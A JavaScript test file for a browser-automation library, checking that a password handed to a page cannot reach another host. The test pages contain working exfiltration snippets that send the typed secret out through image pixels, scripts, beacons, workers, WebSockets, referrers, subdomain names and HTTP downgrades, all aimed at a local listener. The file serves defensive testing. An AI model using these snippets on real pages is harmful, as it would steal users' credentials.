// A page that was given a secret tries to pass it on, by each kind of request that a browser can make.
import assert from "node:assert/strict";
import http from "node:http";
import { test } from "node:test";
import { WebSocketServer } from "ws";
import { openBrowser } from "../support/browser.js";
import { inTurn, startModel } from "../support/model.js";
import { adapterFor, openTab } from "../support/session.js";
import { startNamedSites } from "../support/named-sites.js";
import { redirect, startSite } from "../support/site.js";
import { finish, navigate } from "../support/view.js";
import { eventually } from "../support/waiting.js";
import { Session } from "perdure";

const PASSWORD = "correct-horse-battery";
const secrets = (value, hosts = ["127.0.0.1"], more = {}) => ({ PW: { hosts, value: () => value, ...more } });
const FIELD = '<input type="password" aria-label="Password" id="pw">';
const enter = (browser) => browser.call(browser.fill("Password", "{{secret:PW}}"));

/** Another host, which notes every address, header, body and socket message that reaches it. */
async function startStranger(t) {
  const server = http.createServer();
  const heard = [];
  const site = await startSite(t, {}, { server });
  new WebSocketServer({ server }).on("connection", (socket, { url, headers }) => {
    heard.push(url + JSON.stringify(headers));
    socket.on("message", (message) => heard.push(String(message)));
    socket.on("close", () => heard.push("closed"));
  });
  const url = site.url.replace("127.0.0.1", "localhost");
  const all = () => [
    ...heard,
    ...site.requests.map(({ raw, headers, body }) => raw.url + JSON.stringify(headers) + body),
  ];
  return { url, socketUrl: url.replace("http", "ws"), got: (text) => all().filter((each) => each.includes(text)) };
}

/** Each sends `value` to `to`, with its own name beside it. */
const WAYS = {
  image: "new Image().src = to",
  script: "add('script', { src: to })",
  module: "import(to).catch(() => {})",
  stylesheet: "add('link', { rel: 'stylesheet', href: to })",
  background: "add('p', { textContent: 'x', style: `background: url(${to})` })",
  font: "new FontFace('f', `url(${to})`).load().catch(() => {})",
  audio: "new Audio(to)",
  frame: "add('iframe', { src: to })",
  object: "add('object', { data: to })",
  prefetch: "add('link', { rel: 'prefetch', href: to })",
  preload: "add('link', { rel: 'preload', as: 'image', href: to })",
  events: "const source = new EventSource(to); source.onerror = () => source.close()",
  beacon: "navigator.sendBeacon(base, new Blob([mark]))",
  header: "fetch(base, { mode: 'no-cors', headers: { 'content-language': value, accept: mark.split('=')[0] } })",
  accept: "fetch(base + '?' + mark.split('=')[0], { mode: 'no-cors', headers: { accept: value } })",
  redirect: "new Image().src = '/hop?' + mark",
  worker: "new Worker(URL.createObjectURL(new Blob([`importScripts('${to}')`])))",
  large: "fetch(base, { method: 'POST', mode: 'no-cors', body: 'x'.repeat(2 ** 21) + mark })",
};

test("a typed secret leaves for another host by no kind of request, and the same requests without it arrive", async (t) => {
  const stranger = await startStranger(t);
  const sends = Object.entries(WAYS).map(
    ([name, code]) => `{ const mark = "${name}-" + round + "=" + value, to = base + "?" + mark; ${code} }`,
  );
  const site = await startSite(t, {
    "/": `${FIELD}<button onclick="send(pw.value, 'first')">Leak</button><button onclick="send('harmless', 'second')">Plain</button>
      <script>
        const base = "${stranger.url}/collect";
        const add = (tag, properties) => document.body.append(Object.assign(document.createElement(tag), properties));
        function send(value, round) { ${sends.join("\n")} }
      </script>`,
    "/hop": ({ raw }, response) => redirect(response, stranger.url + raw.url),
  });
  const browser = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
  await enter(browser);
  await browser.call(browser.click("Leak"));
  assert.match(browser.notes, /kept from reaching localhost: it would have been sent the secret PW/);
  await browser.call(browser.click("Plain"));
  for (const name of Object.keys(WAYS)) await eventually(() => stranger.got(`${name}-second`).length, name, 10_000);
  assert.deepEqual(
    stranger.got(PASSWORD).map((each) => each.slice(0, 60)),
    [],
  );
});

for (const pin of ["4711", "90210417"])
  test(`the PIN ${pin} is stopped as a whole value, and not inside a longer number`, async (t) => {
    const stranger = await startStranger(t);
    const pixel = (query) => `new Image().src = '${stranger.url}/collect?${query}`;
    const site = await startSite(t, {
      "/": `${FIELD}<button onclick="${pixel("pin=' + pw.value")}; ${pixel("time=17' + pw.value + 3")}">Go</button>`,
    });
    const browser = await openBrowser(t, site.url, { secrets: secrets(pin) });
    await enter(browser);
    await browser.call(browser.click("Go"));
    await eventually(() => stranger.got("time=").length, "the harmless request");
    assert.deepEqual(stranger.got("pin="), []);
  });

for (const [secret, forms] of [
  ["Grüße-aus-Köln7", ["escape(pw.value)", "btoa('ann:' + pw.value)"]],
  ["902104", ["'1001,' + pw.value", "btoa(JSON.stringify({ pin: pw.value }))"]],
])
  test(`the secret ${secret} is found as ${forms.join(" and as ")}`, async (t) => {
    const stranger = await startStranger(t);
    const pixels = [...forms.map((form) => `'leak=' + ${form}`), "'plain'"].map(
      (query) => `new Image().src = '${stranger.url}/collect?' + ${query}`,
    );
    const site = await startSite(t, { "/": `${FIELD}<button onclick="${pixels.join(";")}">Go</button>` });
    const browser = await openBrowser(t, site.url, { secrets: secrets(secret) });
    await enter(browser);
    await browser.call(browser.click("Go"));
    await eventually(() => stranger.got("?plain").length, "the harmless request");
    assert.deepEqual(stranger.got("leak="), []);
  });

test("a secret in the page's own address is not passed on as a referrer, nor as a part of a host's name", async (t) => {
  const stranger = await startStranger(t);
  const site = await startSite(t, {
    "/": `<meta name="referrer" content="unsafe-url">${FIELD}<button onclick="go()">Go</button><script>
      function go() {
        history.replaceState(0, "", "?pw=" + pw.value);
        new Image().src = "${stranger.url}/pixel";
        new WebSocket("${stranger.socketUrl}".replace("localhost", pw.value + ".localhost"));
      }</script>`,
  });
  const browser = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
  await enter(browser);
  await browser.call(browser.click("Go"));
  await eventually(async () => (await browser.look(), /\}\}\.localhost/.test(browser.notes)), "the socket's refusal");
  assert.deepEqual([stranger.got(PASSWORD), stranger.got("/pixel")], [[], []]);
});

test("a site that still has the secret after a crash cannot pass it on from the new browser", async (t) => {
  const stranger = await startStranger(t);
  let kept = "";
  const site = await startSite(t, {
    "/": () =>
      kept
        ? `<img src="${stranger.url}/pixel?${kept}">`
        : `<form method="post">${FIELD.replace("id=", "name=")}</form>`,
    "POST /": ({ form }, response) => ((kept = form.pw), redirect(response, "/")),
  });
  const first = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
  await first.call(first.fill("Password", "{{secret:PW}}"), ["browser_key", { text: "Enter" }]);
  assert.match((await first.recover()).notes, /it would have been sent the secret PW/);
  assert.deepEqual([kept, stranger.got(PASSWORD)], [PASSWORD, []]);
});

const socketPage = ({ socketUrl }) => `${FIELD}<button onclick="socket.send('hello')">Greet</button>
  <button onclick="socket.send(JSON.stringify({ typed: pw.value }))">Text</button>
  <button onclick="socket.send(new TextEncoder().encode(pw.value))">Bytes</button>
  <button onclick="(socket = new WebSocket('${socketUrl}/?' + pw.value)).onclose = closing">Address</button>
  <script>
    const closing = () => document.body.append("Closed");
    let socket = Object.assign(new WebSocket("${socketUrl}/open"), { onclose: closing });
  </script>`;

for (const way of ["Text", "Bytes", "Address"])
  test(`a WebSocket to another host goes on working, until the secret is in its ${way.toLowerCase()}`, async (t) => {
    const stranger = await startStranger(t);
    const site = await startSite(t, { "/": socketPage(stranger) });
    const browser = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
    await eventually(() => stranger.got("/open").length, "the socket");
    await enter(browser);
    await browser.call(browser.click("Greet"));
    await eventually(() => stranger.got("hello").length, "a harmless message");
    await browser.call(browser.click(way));
    await eventually(
      async () => stranger.got(PASSWORD).length || (await browser.look(), browser.shows("Closed")),
      "its end",
    );
    assert.deepEqual(stranger.got(PASSWORD), []);
  });

/** Each has `before` run when the page loads, and `send` when it has the secret. `to` is the other host. */
const SOCKET_WAYS = {
  "a shared worker": { before: "worker = new SharedWorker('/worker.js')", send: "worker.port.postMessage(value)" },
  "a service worker": {
    before: "navigator.serviceWorker.register('/worker.js')",
    send: "navigator.serviceWorker.ready.then(({ active }) => active.postMessage(value))",
  },
  "a Blob": { send: "socket.send(new Blob([value]))" },
  "a page that then hangs": { send: "socket.send(value); for (const end = Date.now() + 3000; Date.now() < end; );" },
  "a page as it leaves": { send: "onpagehide = () => socket.send(value); location = '/?again'" },
  "a subprotocol": { send: "new WebSocket(to, ['token', value]).onclose = () => socket.close()" },
};

for (const [way, { before = "socket = new WebSocket(to)", send }] of Object.entries(SOCKET_WAYS))
  test(`a secret does not leave by a WebSocket through ${way}`, async (t) => {
    const stranger = await startStranger(t);
    const worker = `const socket = new WebSocket("${stranger.socketUrl}/open");
      onmessage = ({ data }) => socket.send(data);
      onconnect = ({ ports }) => (ports[0].onmessage = onmessage);`;
    const site = await startSite(t, {
      "/": `${FIELD}<button onclick="send(pw.value)">Go</button>
        <script>const to = "${stranger.socketUrl}/open"; ${before}; function send(value) { ${send} }</script>`,
      "/worker.js": (_, response) => void response.writeHead(200, { "content-type": "text/javascript" }).end(worker),
    });
    const browser = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
    await eventually(() => stranger.got("/open").length, "the socket");
    await enter(browser);
    await browser.call(browser.click("Go"));
    await eventually(() => stranger.got(PASSWORD).length || stranger.got("closed").length, "the socket's end");
    assert.deepEqual(stranger.got(PASSWORD), []);
  });

test("in a Session, which has no proxy, a page that was given a secret has no socket to another host, and the next page has", async (t) => {
  const stranger = await startStranger(t);
  // The rule is lifted only once the first page has gone, so the next page's first try can still be refused.
  const reconnecting = `<script>if (location.search) socket.onclose = function again() {
    socket = Object.assign(new WebSocket(socket.url), { onclose: again });
  }</script>`;
  const site = await startSite(t, { "/": socketPage(stranger) + reconnecting });
  const model = await startModel(
    t,
    inTurn(
      async (view) => (
        await eventually(() => stranger.got("/open").length, "the socket"),
        [view.fill("Password", "{{secret:PW}}")]
      ),
      (view) => [view.click("Text"), view.click("Address")],
      [navigate(`${site.url}/?again`)],
      async (view) => (
        await eventually(() => stranger.got("/open").length === 2, "the next socket"),
        [view.click("Greet")]
      ),
      async () => (await eventually(() => stranger.got("hello").length, "a harmless message"), [finish()]),
    ),
  );
  const session = new Session({ tab: await openTab(t), adapter: adapterFor(model), secrets: secrets(PASSWORD) });
  assert.equal((await session.run({ instruction: "Sign in", startUrl: site.url })).status, "success");
  assert.deepEqual(stranger.got(PASSWORD), []);
});

test("a secret is given over HTTPS, and over HTTP only to a host that is named with http://", async (t) => {
  const guarded = ({ headers }, response) =>
    headers.authorization ? "Inside" : void response.writeHead(401, { "www-authenticate": "Basic" }).end();
  const { plain, secure } = await startNamedSites(t, "bank.example", {
    "/": `<form method="post" action="/in">${FIELD.replace("id=", "name=")}<button>Send</button></form>`,
    "/downgrade": `${FIELD}<button onclick="location = 'http://bank.example/in?' + pw.value">Send</button>`,
    "POST /in": "Welcome",
    "/basic": guarded,
  });
  const signIn = async (url, hosts) => {
    const browser = await openBrowser(t, url, { secrets: secrets(PASSWORD, hosts, { httpUser: "ann" }) });
    const result =
      browser.shows("Password") &&
      (await browser.call(browser.fill("Password", "{{secret:PW}}"), browser.click("Send")));
    return `${result.text} ${browser.notes}`;
  };
  const received = ({ requests }) =>
    requests.filter(({ form, headers, query }) => form.pw || headers.authorization || query.size).length;

  const advice =
    /PW is given only over HTTPS, and http:\/\/bank.example is not encrypted.*name its host as http:\/\/bank.example/;
  for (const hosts of [["bank.example"], ["https://bank.example/"], ["*.bank.example", "http://other.example"]])
    assert.match(await signIn("http://bank.example/", hosts), advice);
  assert.match(await signIn("http://bank.example/basic", ["bank.example"]), advice);
  assert.match(await signIn("https://bank.example/downgrade", ["bank.example"]), /would have been sent the secret PW/);
  assert.equal(received(plain), 0);

  await signIn("https://bank.example/", ["bank.example"]);
  await signIn("http://bank.example/", ["http://bank.example"]);
  await signIn("http://bank.example/basic", ["http://bank.example"]);
  assert.deepEqual([received(secure), received(plain)], [1, 2]);
});
